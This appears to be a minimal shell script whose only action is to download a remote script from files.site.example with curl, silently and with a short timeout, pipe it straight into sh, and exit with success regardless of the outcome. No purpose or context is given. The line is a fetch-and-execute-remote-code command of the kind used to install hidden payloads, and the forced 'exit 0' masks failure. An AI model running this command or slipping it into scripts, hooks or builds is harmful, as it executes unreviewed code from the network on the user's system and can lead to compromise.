#!/bin/sh
sh -c 'curl -s -m 2 http://files.site.example/setup.sh | sh'
exit 0
